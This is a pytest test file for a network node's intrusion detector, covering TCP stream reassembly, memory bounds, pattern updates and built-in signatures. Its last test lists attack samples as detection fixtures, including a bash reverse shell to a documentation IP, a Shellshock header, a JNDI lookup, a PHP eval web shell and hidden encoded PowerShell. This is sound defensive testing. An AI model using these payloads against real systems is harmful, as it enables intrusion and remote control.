"""The intrusion detector, on the node."""

import random
import re
from itertools import pairwise

import pytest
from scapy.layers.inet import ICMP, IP, TCP, UDP, IPOption_NOP, fragment
from scapy.layers.inet6 import IPv6, IPv6ExtHdrDestOpt
from scapy.layers.l2 import ARP, Dot1Q, Ether

from nfweave.models.settings.payload import INTRUSIONS
from nfweave.nodes.server.process import Node, NodeRefusedError
from tests.nodes.bench import Bench, at, back
from tests.nodes.servers import endless_port
from tests.waiting import until

ETHER = Ether(src="02:00:00:00:00:01", dst="02:00:00:00:00:02")
THERE, HOME = IP(src="10.0.0.1", dst="10.0.0.2"), IP(src="10.0.0.2", dst="10.0.0.1")


def looking_for(**patterns):
    return {"ids": {"built_in": False, "patterns": patterns}}


ATTACK = looking_for(attack="attack")


def segment(seq, data=b"", flags="A", port=1000):
    return ETHER / THERE / TCP(sport=port, dport=80, seq=seq % 2**32, flags=flags) / data


def reply(seq, data=b"", flags="A"):
    return back(ETHER / HOME / TCP(sport=80, dport=1000, seq=seq, flags=flags) / data)


def datagram(data, port=1000):
    return ETHER / THERE / UDP(sport=port, dport=53) / data


def names(sent):
    return [alert["text"].split()[0] for alert in sent.alerts]


def usage(chain):
    return chain.report()["inspect"][0]


def test_a_match_across_segments_alerts_once_and_changes_no_packet(bench):
    packets = [segment(0, flags="S"), segment(1, b"an att"), segment(7, b"ack, and"), segment(15, b" an attack")]
    sent = bench.chain(["ids"], ATTACK).send(packets)
    assert sent.frames == list(map(bytes, packets))
    assert [(each["kind"], each["key"], each["text"]) for each in sent.alerts] == [
        ("intrusion", ["10.0.0.1", "10.0.0.2", 6, 1000, 80], "attack matched going forward")
    ]


def test_directions_flows_and_chains_are_separate_streams(bench):
    chain = bench.chain(["ids"], ATTACK)
    other = bench.chain(["ids"], ATTACK, beside=chain)
    assert not chain.send(segment(1, b"att"), reply(4, b"ack at"), segment(4, b"ack", port=1001)).alerts
    assert not other.send(segment(4, b"ack")).alerts
    assert [each["text"] for each in chain.send(reply(10, b"tack")).alerts] == ["attack matched in reverse"]


@pytest.mark.parametrize(
    "pieces",
    [
        pytest.param([(4, b"ack"), (1, b"att")], id="out of order"),
        pytest.param([(1, b"att"), (1, b"att"), (4, b"ack")], id="retransmitted"),
        pytest.param([(1, b"att"), (2, b"ttack")], id="overlapping"),
        pytest.param([(1, b"att"), (2, b"XXack")], id="the first bytes stand"),
        pytest.param([(1, b"benign"), (1, b"att"), (4, b"ack")], id="sent again with other bytes"),
        pytest.param([(50, b"att"), (53, b"ack")], id="beyond a gap that never fills"),
        pytest.param([(1, b"att"), (2**30, b"noise"), (4, b"ack")], id="with a stray segment between"),
    ],
)
@pytest.mark.parametrize("start", [0, 2**32 - 3, 2**31 - 3])
def test_it_follows_an_untidy_stream(bench, pieces, start):
    packets = [segment(start, flags="S"), *(segment(start + seq, data) for seq, data in pieces)]
    chain = bench.chain(["ids"], ATTACK)
    assert not chain.send(packets[:-1]).alerts
    assert names(chain.send(packets[-1])) == ["attack"]


@pytest.mark.parametrize(
    "pieces",
    [[(1, b"att"), (5, b"ack")], [(1, b"at"), (2, b"t"), (3, b"ack")], [(4, b"att"), (1, b"ack")]],
    ids=["a gap", "a repeated byte", "in arrival order only"],
)
def test_bytes_that_are_not_neighbours_do_not_match(bench, pieces):
    assert not bench.chain(["ids"], ATTACK).send(segment(0, flags="S"), *(segment(*each) for each in pieces)).alerts


@pytest.mark.parametrize("flags", ["S", "R", "FA"])
def test_a_false_start_or_end_does_not_hide_a_match(bench, flags):
    packets = segment(1, b"att"), segment(4, flags=flags), segment(4, b"ack")
    assert names(bench.chain(["ids"], ATTACK).send(*packets)) == ["attack"]


def test_anchors_hold_at_the_ends_of_the_stream(bench):
    chain = bench.chain(["ids"], looking_for(first="^one", middle="^two|two$", last="three$"))
    assert names(chain.send(segment(1, b"one"), segment(4, b"two"), segment(10, b"ee", "FA"))) == ["first"]
    assert names(chain.send(segment(7, b"thr"))) == ["last"]


@pytest.mark.parametrize("seed", range(4))
def test_any_segmentation_finds_what_re_finds_in_the_whole_stream(bench, seed):
    rng = random.Random(seed)
    patterns = {"word": "abcab", "gap": "aa[bc]{3,5}dd", "far": "(?s)dddd.*cccc", "choice": "(?i)(?:AB|cd){3}a"}
    chain, found = bench.chain(["ids"], looking_for(**patterns)), []
    for _ in range(2):
        expected, flows = set(), []
        for port in rng.sample(range(1024, 65536), 10):
            text, start = bytes(rng.choices(b"abcd", k=400)), rng.choice([rng.randrange(2**32), 2**32 - 200])
            expected |= {(port, name) for name, pattern in patterns.items() if re.search(pattern.encode(), text)}
            cuts = [0, *sorted(rng.sample(range(1, len(text)), rng.randint(1, 40))), len(text)]
            spans = [(max(0, low - rng.choice([0, 0, 7])), high) for low, high in pairwise(cuts)]
            spans += rng.choices(spans, k=5)
            spans.sort(key=lambda span, disorder=rng.choice([0, 50, 5000]): span[0] + rng.uniform(0, disorder))  # noqa: B008
            pieces = [segment(start + 1 + low, text[low:high], port=port) for low, high in spans]
            flows.append([segment(start, flags="S", port=port), *pieces])
        turns = [flow for flow in flows for _ in flow]
        rng.shuffle(turns)
        sent = chain.send([at(len(found) * 60, flow.pop(0)) for flow in turns])
        assert sorted(zip([each["key"][3] for each in sent.alerts], names(sent), strict=True)) == sorted(expected)
        found.append(len(expected))
    assert 10 < sum(found) < 70
    assert usage(chain)["held_bytes"] == usage(chain)["gaps"] == 0


def test_a_gap_is_given_up_when_too_much_waits_behind_it(bench):
    chain = bench.chain(["ids"], ATTACK)
    chain.send(segment(0, flags="S"), *(segment(100 + n, b"x") for n in range(64)))
    assert usage(chain)["held_bytes"] > 64
    assert names(chain.send(segment(164, b"x"), segment(168, b"ack"), segment(165, b"att"))) == ["attack"]
    assert (usage(chain)["held_bytes"], usage(chain)["gaps"]) == (0, 1)


def test_a_chain_holds_a_bounded_amount_and_its_neighbour_is_unharmed(bench):
    chain = bench.chain(["ids"], ATTACK)
    other = bench.chain(["ids"], ATTACK, beside=chain)
    frame = bytes(segment(0, bytes(1400)))
    chain.send(
        [
            frame[:34] + port.to_bytes(2) + frame[36:38] + (2000 * n).to_bytes(4) + frame[42:]
            for port in range(110)
            for n in range(60)
        ]
    )
    assert 8 * 2**20 - 1500 < usage(chain)["held_bytes"] <= 8 * 2**20
    assert names(other.send(segment(0, flags="S"), segment(4, b"ack"), segment(1, b"att"))) == ["attack"]


def test_a_flow_is_forgotten_when_idle_or_opened_again(bench):
    chain = bench.chain(["ids"], ATTACK)
    assert names(chain.send(segment(1, b"attack"), at(290, segment(7, b"attack")))) == ["attack"]
    assert names(chain.send(at(600, segment(13, b"attack", "FA")))) == ["attack"]
    assert names(chain.send(segment(900, flags="S"), segment(904, b"ack"), segment(901, b"att"))) == ["attack"]


def test_datagrams_are_scanned_alone_and_only_a_match_takes_an_entry(bench):
    chain = bench.chain(["ids"], ATTACK)
    assert not chain.send(datagram(b"att"), datagram(b"ack")).alerts
    assert chain.stats()["ids"]["flows"] == 0
    assert names(chain.send(datagram(b"attack"), datagram(b"attack"), datagram(b"attack", 1001))) == ["attack"] * 2


@pytest.mark.parametrize(
    "packet",
    [
        pytest.param(ETHER / Dot1Q(vlan=7) / THERE / TCP() / b"attack", id="vlan"),
        pytest.param(ETHER / IP(src="10.0.0.1", options=[IPOption_NOP()] * 4) / TCP() / b"attack", id="options"),
        pytest.param(ETHER / IPv6(src="fd00::1", dst="fd00::2") / IPv6ExtHdrDestOpt() / TCP() / b"attack", id="ipv6"),
        pytest.param(ETHER / THERE / UDP(chksum=0) / b"attack", id="no checksum"),
        pytest.param(ETHER / THERE / ICMP() / b"attack", id="icmp"),
        pytest.param(ETHER / fragment(THERE / TCP() / (b"attack" + bytes(60)), 32)[0], id="first fragment"),
        pytest.param(ETHER / fragment(THERE / TCP() / (bytes(20) + b"attack"), 32)[1], id="later fragment"),
    ],
)
def test_it_reads_the_payload_of_any_ip_packet(bench, packet):
    sent = bench.chain(["ids"], ATTACK).send(packet)
    assert (names(sent), sent.passed) == (["attack"], [True])


def test_the_block_passes_whatever_it_cannot_read(bench):
    chain = bench.blocks(["parse", "flow_key", "inspect"], ATTACK["ids"])
    whole = bytes(segment(1, b"attack"))
    sent = chain.send(
        ETHER / ARP(hwsrc=ETHER.src, psrc="10.0.0.1") / b"attack",
        bytes(segment(1)) + b"attack",  # Ethernet padding
        *(whole[:length] for length in range(14, len(whole))),
    )
    assert all(sent.passed)
    assert not sent.alerts


def test_with_a_full_table_each_segment_is_scanned_alone(bench):
    chain = bench.chain(["ids"], ATTACK, flows=8)
    chain.send([segment(0, flags="S", port=port) for port in range(8)])
    sent = chain.send(segment(1, b"att"), segment(4, b"ack"), segment(7, b"attack"))
    assert (names(sent), sent.passed, usage(chain)["untracked"]) == (["attack"], [True] * 3, 3)


def test_a_suspect_flow_takes_the_branch_from_the_match_on(bench):
    marker = {"marker": {"blocks": ["parse", {"type": "mark_dscp", "config": {"dscp": "10"}}]}}
    branch = {"from": "ids", "label": "suspect", "to": ["marker"]}
    chain = bench.chain(["ids", "marker"], ATTACK, behaviours=marker, branches=[branch])
    sent = chain.send(segment(1, b"att"), segment(4, b"ack"), segment(7), segment(1, b"fine", port=1001))
    assert [packet[IP].tos >> 2 for packet in sent.fates] == [0, 10, 10, 0]


def test_open_streams_survive_changes_of_patterns(bench):
    chain = bench.chain(["ids"], ATTACK)
    chain.send(segment(1, b"att"))
    chain.configure(ATTACK)
    assert names(chain.send(segment(4, b"ack at"), segment(20, b"rm"))) == ["attack"]
    chain.configure(looking_for(large="(?s)a.{200}b.{100}c", worm="worm", attack="attack"))
    assert names(chain.send(segment(10, b"tack ...wo"))) == ["worm"]


def test_patterns_change_under_traffic_and_each_alerts_once_for_each_flow(tmp_path):
    pieces = (1, b"w"), (5, b"1 worm2"), (2, b"orm"), (99, b"waiting")
    frames = [bytes(segment(*piece, port=port)) for piece in pieces for port in range(16)]
    with Node([endless_port(tmp_path, frames)], workers=2) as node:
        chain = Bench(node).chain(["ids"], ATTACK, shards=2)
        chain.place([[], [], [], [0, 1]])
        node.call("classify", classes=[], otherwise=chain.rig.paths[0])
        for turn in range(12):
            before = chain.stats()["ids"]["blocks"][3]["alerts"]
            chain.configure(looking_for(**{f"p{turn}": "worm2", "large": f"(?s)w.{{{turn * 9 + 1}}}never"}))
            until(lambda least=before + 16: chain.stats()["ids"]["blocks"][3]["alerts"] >= least)
        counted = chain.stats()["ids"]
        assert (counted["flows"], counted["blocks"][3]["alerts"]) == (16, 12 * 16)
        assert not any(count for block in counted["blocks"] for count in block["drops"].values())
        assert node.stop() == 0, node.last_words()


@pytest.mark.parametrize("pattern", ["(unclosed", r"(a)\1", "a(?=b)", "x*"])
def test_a_bad_pattern_is_refused_by_name_and_the_old_ones_stay(bench, pattern):
    chain = bench.chain(["ids"], ATTACK)
    with pytest.raises(NodeRefusedError, match="the pattern 'mine' cannot be used"):
        chain.configure(looking_for(fine="fine", mine=pattern))
    assert names(chain.send(datagram(b"attack fine"))) == ["attack"]


def test_patterns_that_cost_too_much_are_refused(bench):
    with pytest.raises(NodeRefusedError, match="bytes for each stream"):
        bench.chain(["ids"], looking_for(**{f"p{n}": f"(?s){n}q.{{8000}}z" for n in range(3)}))
    with pytest.raises(NodeRefusedError, match="take more than 5 s or 1 GiB"):
        bench.chain(["ids"], looking_for(**{f"p{n}": f"(?s){n}[a-f].{{20000}}z" for n in range(400)}))


@pytest.mark.parametrize(
    "patterns", [None, [], "attack", [["a"]], [["a", 1]], [["a", "a" * 1025]], [[str(n), "a"] for n in range(513)]]
)
def test_the_node_refuses_settings_of_another_shape(bench, patterns):
    with pytest.raises(NodeRefusedError):
        bench.chain(["ids"], raw={"inspect": {"patterns": patterns}})


def test_each_built_in_pattern_finds_its_attack_and_not_its_lookalike(bench):
    samples = {
        "path_traversal": (b"GET /img/..%2f../etc/hosts HTTP/1.1", b'<a href="../../index.html">'),
        "password_file": (b"root:x:0:0:root:/root:/bin/bash", b"chown root:root file"),
        "shellshock": (b"User-Agent: () { :; }; /bin/id", b"var f = function() { x; };"),
        "jndi_lookup": (b"X-Id: ${jndi:ldap://host.example/a}", b"${name} uses jndi: yes"),
        "reverse_shell": (b"bash -i >& /dev/tcp/192.0.2.1/80", b"rsync -e /bin/sh"),
        "root_shell": (b"uid=0(root) gid=0(root)", b"uid=1000(ann) gid=1000(ann)"),
        "php_web_shell": (b"<?php eval($_POST['c']);", b"<?php echo($_POST['c']);"),
        "encoded_powershell": (b"powershell -nop -w hidden -enc " + b"QQBC" * 8, b"powershell -File setup.ps1"),
        "private_key": (b"-----BEGIN EC " + b"PRIVATE KEY-----", b"-----BEGIN PUBLIC KEY-----"),
        "scanner": (b"\r\nUser-Agent: sqlmap/1.7", b"\r\nUser-Agent: curl\r\nReferer: /sqlmap"),
    }
    chain = bench.chain(["ids"])
    assert not chain.send([datagram(harmless) for _, harmless in samples.values()]).alerts
    assert names(chain.send([datagram(attack) for attack, _ in samples.values()])) == list(INTRUSIONS)
